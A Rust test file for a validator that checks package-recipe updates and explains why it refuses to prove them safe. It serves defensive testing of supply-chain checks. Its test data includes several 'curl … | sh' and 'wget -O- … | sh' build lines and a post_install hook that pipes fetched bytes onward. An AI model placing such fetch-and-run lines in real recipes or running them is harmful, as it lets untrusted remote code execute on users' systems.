//! A refusal says what kept the update from being proven.

use recipe::{Companion, Update};
use sandcastle_behavior::{prove, prove_update};

const OLD: &str = "https://code.example/widget-1.tar.gz";
const NO_FETCH: &str = "no reached command is a known fetch";
const NO_SOURCE: &str = "adds no remote address";

fn recipe(sources: &str, line: &str) -> String {
    format!("pkgname=widget\narch=(x86_64)\nsource=({sources})\nbuild() {{\n  {line}\n}}\n")
}

#[test]
fn a_client_that_is_not_followed_is_never_called_no_fetch() {
    for (line, why) in [
        ("curl \"$(cat address)\" | sh", "line 5 runs `curl` with an address that is computed"),
        ("wget -O- https://$MIRROR/a | sh", "line 5 runs `wget` with an address that is computed"),
        ("curl $FLAGS https://files.example/a | sh", "with an argument that is computed"),
        ("curl --head https://files.example/a | sh", "with an option that the validator does not"),
        ("curl http://localhost/a | sh", "without naming one remote file"),
        ("curl https://files.example/a | frob", "line 5 gives fetched bytes to `frob`"),
    ] {
        let reason = prove(&recipe(OLD, ":"), &recipe(OLD, line)).unwrap_err().reason;
        assert!(reason.contains(why) && !reason.contains(NO_FETCH), "{line}: {reason}");
    }
    let reason = prove(&recipe(OLD, ":"), &recipe(OLD, "git status")).unwrap_err().reason;
    assert!(reason.contains(NO_FETCH) && reason.contains(NO_SOURCE), "{reason}");
}

#[test]
fn a_new_remote_source_is_never_called_none() {
    let more = |entry: &str| format!("{OLD} {entry}");
    let script = more("https://files.example/a.sh");
    for (old, new, why) in [
        (OLD, &script, "adds the remote source `a.sh`"),
        ("$(cat list)", &script, "a source of the old recipe is computed"),
        (OLD, &more("https://$MIRROR/a.sh"), "`a.sh` does not count as added, since its address"),
        (OLD, &more("$(cat list)"), "a source is computed"),
        (OLD, &"https://files.example/other.zip".to_owned(), "at another version or address"),
        (OLD, &format!("{script} https://other.example/a.sh"), "adds the remote source `a.sh`"),
    ] {
        let reason = prove(&recipe(old, ":"), &recipe(new, ":")).unwrap_err().reason;
        assert!(reason.contains(why) && !reason.contains(NO_SOURCE), "{new}: {reason}");
    }
}

#[test]
fn a_reason_names_the_hook_and_carries_no_control_character() {
    let mut update = Update::of(recipe(OLD, ":"), recipe(OLD, ":") + "install=a.install\n");
    let new = "post_install() {\n  curl https://files.example/a | $'\\x1b[2J'\n}\n".into();
    update.files.insert("a.install".into(), Companion { old: String::new(), new });
    let reason = prove_update(&update).unwrap_err().reason;
    assert!(reason.contains("in `a.install`, line 2 gives fetched bytes to `…[2J`"), "{reason}");
}
